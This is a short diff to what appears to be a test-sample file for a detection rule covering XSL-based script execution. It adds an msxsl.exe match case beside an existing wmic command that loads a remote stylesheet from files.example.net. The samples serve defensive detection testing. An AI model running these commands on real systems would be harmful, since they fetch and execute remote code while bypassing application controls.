@@ -15,6 +15,8 @@ samples:
   match:
     - Image: 'C:\Windows\System32\wbem\wmic.exe'
       CommandLine: 'wmic os get /format:"https://files.example.net/o.xsl"'
+    - Image: 'C:\ProgramData\msxsl.exe'
+      CommandLine: 'msxsl.exe d.xml k.xsl'
   miss:
     - Image: 'C:\Windows\System32\wbem\wmic.exe'
       CommandLine: 'wmic os get caption /format:list'
